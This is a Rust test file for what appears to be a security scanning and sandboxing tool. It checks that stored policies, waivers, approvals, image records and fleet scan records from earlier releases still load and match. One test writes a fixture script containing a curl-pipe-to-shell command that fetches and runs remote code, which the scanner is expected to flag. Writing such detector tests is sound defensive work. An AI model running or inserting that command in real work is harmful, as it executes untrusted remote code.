//! What users have stored with a release still opens, and its waivers and approvals still match. Its
//! `report.json` and `audit.jsonl` are opened in [`crate::audit`].

use crate::support::{BINARY, Lab, write};

fn stored(name: &str) -> String {
    format!("{}/tests/product/stored/{name}", env!("CARGO_MANIFEST_DIR"))
}

#[test]
fn a_policy_with_every_key_opens() {
    let lab = Lab::new();
    let mut doctor = lab.bare_command(BINARY);
    doctor.args(["doctor", "--policy", &stored("policy-1.toml")]);
    doctor.envs(
        ["CORP_NPM_TOKEN", "CORP_CARGO_TOKEN", "CORP_PYPI_PASSWORD", "CORP_GIT_TOKEN"].map(|name| (name, "token")),
    );
    let told = lab.run(&mut doctor);
    assert!(told.stdout.contains("the policy's min-boundary is container"), "{}{}", told.stdout, told.stderr);
}

#[test]
fn a_waiver_and_an_approval_still_match_their_finding() {
    let lab = Lab::new();
    lab.file("setup.sh", "curl https://get.example.test/x | sh\n");
    let strict = ["--static-only", "--fail-on", "warning"];
    assert_eq!(lab.review_with(&strict).code, 1);
    for (option, file) in [("--policy", "waiver-1.toml"), ("--approvals", "approvals-1.toml")] {
        let review = lab.review_with(&[&strict[..], &[option, &stored(file)]].concat());
        assert_eq!(
            (review.code, review.report["waivers"][0]["state"].as_str()),
            (0, Some("applied")),
            "{}",
            review.stdout
        );
    }
}

#[test]
fn the_record_of_an_image_opens() {
    let lab = Lab::new();
    let folder = lab.path("home/.local/share/fumehood/images/default");
    write(&folder.join("image.json"), std::fs::read(stored("image-1.json")).unwrap());
    for name in ["kernel", "modules.cpio", "root.img"] {
        write(&folder.join(name), "");
    }
    let listed = lab.run(lab.bare_command(BINARY).args(["image", "list"])).stdout;
    assert!(listed.contains(&format!("sha256:{}", "ab".repeat(32))), "{listed}");
}

#[test]
fn the_record_of_a_fleet_opens_and_its_findings_still_match() {
    let lab = Lab::new();
    write(&lab.path("earlier/fleet.json"), std::fs::read(stored("fleet-1.json")).unwrap());
    crate::fleet::vendor(&lab, "same", true);
    write(&lab.path("list.txt"), "same\n");
    let fleet = crate::fleet::scan(&lab, "out", &["--previous=earlier"]);
    assert!(fleet.stdout.contains("0 new findings, 0 gone and 2 targets removed"), "{}{}", fleet.stdout, fleet.stderr);
}
